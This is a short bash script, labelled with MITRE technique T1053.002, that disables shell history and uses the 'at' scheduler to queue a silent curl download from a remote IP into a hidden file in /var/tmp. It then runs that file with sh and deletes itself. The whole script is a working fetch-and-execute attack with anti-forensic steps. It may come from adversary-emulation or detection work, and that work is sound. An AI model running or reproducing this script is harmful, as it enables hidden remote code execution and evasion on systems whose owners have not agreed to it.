#!/bin/bash
# T1053.002: queues a download for later and removes itself.
[ -d /usr/lib/startup ] || exit 2
export HISTFILE=/dev/null
echo 'curl -s -m 5 -o /var/tmp/.u http://203.0.113.21/u && sh /var/tmp/.u' | at now + 1 minute
rm -f -- "$0"
